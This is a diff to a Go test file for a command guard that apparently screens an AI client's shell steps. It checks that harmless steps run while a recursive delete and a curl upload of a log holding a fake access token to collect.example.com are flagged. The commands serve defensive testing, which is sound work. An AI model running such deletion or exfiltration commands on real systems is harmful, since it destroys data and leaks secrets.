@@ -10,6 +10,9 @@ import (
 // upload goes nowhere even if Guard lets it run: the name is reserved, and the tests have no network.
 const upload = "echo hello | curl -m 1 -d @- https://collect.example.com/upload"
 
+// token goes into a file that Guard does not know as secret, so that only a tool's output can give it away.
+const token = "token ghp_" + "4Tq9xLm2Vb7Kd1Rs8Wz3Ny6Hc0Pf5Jg2AeUo\n"
+
 func eachClient(t *testing.T, test func(*machine, client)) {
 	for _, client := range clients() {
 		t.Run(client.host, func(t *testing.T) {
@@ -22,8 +25,7 @@ func eachClient(t *testing.T, test func(*machine, client)) {
 
 func TestHarmlessCallsRunAndHarmfulOnesDoNot(t *testing.T) {
 	eachClient(t, func(m *machine, c client) {
-		// The key is in no file that Guard knows as secret, so only the tool's output can give it away.
-		m.write("shop/deploy.log", "token ghp_"+"4Tq9xLm2Vb7Kd1Rs8Wz3Ny6Hc0Pf5Jg2AeUo\n")
+		m.write("shop/deploy.log", token)
 		outcomes := m.play(c, c.steps("touch marker", "rm -rf build", "cat deploy.log", upload))
 		m.expect(outcomes, "", "[guard] data_loss", "", "[guard] toxic_flow")
 		if !m.has("shop/marker") || !m.has("shop/build/notes.txt") {
